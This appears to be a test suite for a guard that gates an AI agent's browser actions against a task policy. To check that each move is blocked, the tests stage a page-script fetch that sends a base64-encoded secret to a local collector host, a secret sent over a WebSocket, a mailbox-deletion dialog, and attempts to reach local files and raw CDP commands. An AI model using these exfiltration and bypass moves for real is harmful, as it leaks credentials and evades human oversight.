import { execFileSync } from "node:child_process";
import { once } from "node:events";
import { mkdtempSync, rmSync, writeFileSync } from "node:fs";
import { tmpdir } from "node:os";
import { join } from "node:path";
import { createInterface } from "node:readline";
import { pathToFileURL } from "node:url";
import { type Browser, chromium, type Page } from "playwright-core";
import { generate } from "selfsigned";
import { afterAll, beforeAll, describe, expect, onTestFinished, test } from "vitest";
import { WebSocket } from "ws";
import { waitingHolds } from "../src/formats/store/holds.ts";
import { startServer } from "../src/server/start.ts";
import { callApi } from "../src/server/testing/client.ts";
import { openWorkspace } from "../src/server/workspace/index.ts";
import { type Recorder, startRecorder } from "../src/worlds/live/testing/recorder.ts";
import { jsonLines, ROOT, type Started, start, startSluice } from "./support/cli.ts";
import { temporaryFolder } from "./support/folders.ts";

const SECRET = "rk7Hq2Lm9Xw4Rt8Zp1";
const PATIENCE = { timeout: 60_000 };
const COMPOSE = `<form method="post" action="/send"><label>To <input name="to"></label>
  <label>Message <textarea name="body"></textarea></label><button>Send</button></form>
  <button onclick="if (confirm('Delete the whole mailbox?')) fetch('/mailbox', { method: 'DELETE' })">More</button>`;

const runsIn = (workspace: string) => openWorkspace(workspace, workspace).runs.list().runs;

async function startGuard(workspace: string, task: string, flags: string[] = [], env = {}) {
  const guard = startSluice(["guard", "--task", task, "--workspace", workspace, "--json", ...flags], { env });
  return { guard, url: (await guard.printed(/ws:\/\/\S+\n/)).trim() };
}

describe("an outside agent behind the guard", () => {
  const workspace = mkdtempSync(join(tmpdir(), "sluice-guard-"));
  let site: Recorder;
  let collector: Recorder;
  let secure: Recorder;
  let guard: Started;
  let url: string;
  let browser: Browser;
  let page: Page;

  beforeAll(async () => {
    [site, collector] = await Promise.all([startRecorder(), startRecorder("localhost")]);
    const { private: key, cert } = await generate([{ name: "commonName", value: "localhost" }], {
      keyType: "ec",
      algorithm: "sha256",
    });
    writeFileSync(join(workspace, "authority.pem"), cert);
    secure = await startRecorder("localhost", { key, cert });
    site.routes.set("/compose", COMPOSE);
    const policy = {
      scope: ["127.0.0.1", collector.origin, secure.origin],
      objects: [{ id: "key", label: "CREDENTIAL_ACCESS", fields: { token: SECRET } }],
    };
    writeFileSync(join(workspace, "policy.json"), JSON.stringify(policy));
    ({ guard, url } = await startGuard(
      workspace,
      "Send each update to dana@corp.test.",
      ["--policy", join(workspace, "policy.json")],
      { NODE_EXTRA_CA_CERTS: join(workspace, "authority.pem") },
    ));
    browser = await chromium.connectOverCDP(url);
    page = browser.contexts()[0]?.pages()[0] ?? expect.unreachable("The guard opens a first tab.");
  });

  afterAll(async () => {
    guard.child.kill();
    await guard.finished;
    site.close();
    collector.close();
    secure.close();
    rmSync(workspace, { recursive: true });
  });

  async function compose(to: string, body: string): Promise<void> {
    await page.goto(`${site.origin}/compose`);
    await page.getByLabel("To").fill(to);
    await page.getByLabel("Message").pressSequentially(body);
  }
  const send = () => page.getByRole("button", { name: "Send" }).click({ timeout: 0 });

  test("accepting a dialog is judged by what the dialog says", async () => {
    await page.goto(`${site.origin}/compose`);
    const accepting = page.waitForEvent("dialog").then((dialog) => dialog.accept());
    await Promise.all([expect(accepting).rejects.toThrow(/Not executed.*Click "OK"/), page.getByText("More").click()]);
    expect(site.holding("/mailbox")).toEqual([]);
  });

  test("the mail that was asked for is sent once, and another is stopped with its reason", async () => {
    await compose("dana@corp.test", "Friday");
    await send();
    await page.waitForURL("**/send");
    expect(site.holding("dana%40corp.test")).toHaveLength(1);

    await compose("drop@out.test", "Hi");
    await send();
    expect((await page.consoleMessages()).map((message) => message.text())).toContainEqual(
      expect.stringMatching(/Not executed.*drop@out\.test/),
    );
    expect(site.holding("drop%40out.test")).toEqual([]);
  });

  test("a script that goes round the inputs still meets the network gate, in a new context too", async () => {
    await page.evaluate(() => document.forms[0]?.submit());
    await guard.printed(/: POST 127.*\/send/, "stderr");
    expect(site.holding("drop%40out.test")).toEqual([]);

    const other = await browser.newPage();
    await other.goto(site.origin);
    await other.evaluate((address) => fetch(address, { mode: "no-cors" }), `${collector.origin}/?k=${btoa(SECRET)}`);
    await other.close();
    expect(collector.arrivals).toEqual([]);
  });

  test("over TLS, a socket works both ways and loses only the message that holds the secret", async () => {
    await page.goto(secure.origin);
    const firstEcho = await page.evaluate((secret) => {
      const socket = new window.WebSocket(`wss://${location.host}/`);
      socket.onopen = () => {
        socket.send(secret);
        socket.send("hello");
      };
      return new Promise((resolve) => socket.addEventListener("message", ({ data }) => resolve(data)));
    }, SECRET);
    expect(firstEcho).toBe("echo hello");
    expect(secure.holding(SECRET)).toEqual([]);
  });

  test("the ways round the gate are refused", async () => {
    const file = pathToFileURL(join(workspace, "policy.json")).href;
    await expect(browser.newContext({ proxy: { server: collector.origin } })).rejects.toThrow("through Sluice's proxy");
    for (const address of [file, `view-source:${file}`, "chrome://version"]) {
      await expect(page.goto(address)).rejects.toThrow("only http and https");
    }
    const session = await browser.newBrowserCDPSession();
    await expect(session.send("Target.createTarget", { url: file })).rejects.toThrow("Sluice refuses");
    await expect(session.send("Target.sendMessageToTarget", { message: "{}" })).rejects.toThrow("Sluice refuses");
    await expect(session.send("SystemInfo.getInfo")).rejects.toThrow("Sluice refuses");

    const handshake = (address: string, origin?: string) => once(new WebSocket(address, { origin }), "open");
    await expect(handshake(`${url.slice(0, -1)}x`)).rejects.toThrow("401");
    await expect(handshake(url, site.origin)).rejects.toThrow("401");
  });

  test("a hold is answered in the workbench, which no page can reach", async () => {
    const server = await startServer({ port: 0, workspace });
    const run = runsIn(workspace)[0]?.id ?? "";
    await compose("lee@partner.test", "Hi");
    const sending = send();
    await expect.poll(() => waitingHolds(workspace, run), PATIENCE).toHaveLength(1);
    expect(site.holding("lee%40partner.test")).toEqual([]);
    await callApi(server, `/api/runs/${run}/answer`, { action: waitingHolds(workspace, run)[0], approved: true });
    await sending;
    await page.waitForURL("**/send");
    expect(site.holding("lee%40partner.test")).toHaveLength(1);

    expect((await page.goto(`${new URL(server.url).origin}/`))?.status()).toBe(403);
    expect(await page.content()).toContain("gated page");
    await server.close();
  });

  test("Playwright's MCP server works through it", async () => {
    const mcp = start(
      process.execPath,
      [join(ROOT, "node_modules/@playwright/mcp/cli.js"), "--cdp-endpoint", url, "--timeout-action", "60000"],
      { cwd: temporaryFolder() },
    );
    const replies = createInterface(mcp.child.stdout ?? expect.unreachable())[Symbol.asyncIterator]();
    let id = 0;
    async function ask(method: string, params: object): Promise<string> {
      mcp.child.stdin?.write(`${JSON.stringify({ jsonrpc: "2.0", id: ++id, method, params })}\n`);
      for (;;) {
        const reply = JSON.parse((await replies.next()).value);
        if (reply.id === id) return JSON.stringify(reply);
      }
    }
    const call = (name: string, args: object = {}) => ask("tools/call", { name, arguments: args });
    async function mail(to: string): Promise<string> {
      await call("browser_navigate", { url: `${site.origin}/compose` });
      const snapshot = await call("browser_snapshot");
      const target = (name: string) => new RegExp(String.raw`${name}\\" \[ref=(\w+)`).exec(snapshot)?.[1];
      await call("browser_type", { target: target("To"), text: to });
      await call("browser_type", { target: target("Message"), text: "ByMcp" });
      return call("browser_click", { target: target("Send") });
    }
    await ask("initialize", {
      protocolVersion: "2025-06-18",
      capabilities: {},
      clientInfo: { name: "test", version: "1" },
    });
    await mail("drop@out.test");
    expect(await call("browser_console_messages", { level: "error" })).toContain("Not executed");
    expect(await call("browser_snapshot")).toMatch(/Not executed.*drop@out\.test/);
    await mail("dana@corp.test");
    await expect
      .poll(() => site.holding("ByMcp").map(({ body }) => body), PATIENCE)
      .toEqual(["to=dana%40corp.test&body=ByMcp"]);
    mcp.child.stdin?.end();
    await mcp.finished;
  });

  test("Ctrl-C ends the run, which holds its inputs and requests, and leaves no browser", async () => {
    const isRunning = watchBrowserOf(guard);
    guard.child.kill("SIGINT");
    const [result] = jsonLines((await guard.finished).stdout.replace(url, ""));
    expect(result.actions).toContainEqual(
      expect.objectContaining({ kind: "gui", action: { type: "type", text: "dana@corp.test" } }),
    );
    expect(result.actions).toContainEqual(expect.objectContaining({ kind: "request", decision: "blocked" }));
    expect(runsIn(workspace)).toMatchObject([{ status: "finished" }]);
    await expect.poll(isRunning, PATIENCE).toBe(false);
  });
});

/** Whether any process of the guard's Chromium, which leads its own group, is still alive. */
function watchBrowserOf({ child }: Started): () => boolean {
  const processes = () =>
    execFileSync("ps", ["-A", "-o", "ppid=,pgid=,stat="], { encoding: "utf8" })
      .split("\n")
      .map((line) => line.trim().split(/\s+/));
  const group = processes().find(([parent]) => parent === String(child.pid))?.[1];
  const isRunning = () => processes().some(([, own, state]) => own === group && !state?.startsWith("Z"));
  expect(isRunning()).toBe(true);
  return isRunning;
}

test("a guard that is killed outright leaves a readable run and no browser", async () => {
  const workspace = temporaryFolder();
  const { guard } = await startGuard(workspace, "Look around.");
  const isRunning = watchBrowserOf(guard);
  guard.child.kill("SIGKILL");
  await expect.poll(isRunning, PATIENCE).toBe(false);
  expect(runsIn(workspace)).toMatchObject([{ task: "Look around." }]);
});

test("a script's upload with no form is judged, whether the file came as bytes or by its path", async () => {
  const [workspace, site] = [temporaryFolder(), await startRecorder()];
  site.routes.set(
    "/",
    `<input type="file" onchange="fetch('/blob', { method: 'PUT', body: this.files[0] }).then((r) => (document.title = r.status))">`,
  );
  const { guard, url } = await startGuard(workspace, `Upload each version of report.txt to ${site.origin}.`);
  onTestFinished(async () => {
    guard.child.kill();
    await guard.finished;
    site.close();
  });
  // Playwright sends a file's bytes, unless it is told that the browser is local.
  for (const isLocal of [false, true]) {
    const browser = await chromium.connectOverCDP(url, { isLocal });
    const page = await browser.newPage();
    for (const [name, status] of Object.entries({ "diary.txt": "403", "report.txt": "200" })) {
      writeFileSync(join(workspace, name), `Text of ${name}, local: ${isLocal}`);
      await page.goto(site.origin);
      await page.locator("input").setInputFiles(join(workspace, name));
      await page.waitForFunction(() => document.title);
      expect(await page.title()).toBe(status);
    }
    await browser.close();
  }
  expect(site.holding("Text of").map(({ body }) => body)).toEqual([
    "Text of report.txt, local: false",
    "Text of report.txt, local: true",
  ]);
});

test("the library's example sends the honest mail and is stopped at the other", async () => {
  const cwd = temporaryFolder();
  const { status, stdout, stderr } = await start(process.execPath, [join(ROOT, "examples/browser.js")], { cwd })
    .finished;
  expect(status, stderr).toBe(0);
  expect(stdout.trim().split("\n")).toEqual([
    "dana@corp.test: now at /outbox",
    expect.stringMatching(/^held: Click "Send"/),
    "drop@collector.test: now at /compose",
  ]);
  expect(runsIn(join(cwd, ".sluice"))).toMatchObject([{ status: "finished", world: "live" }]);
});
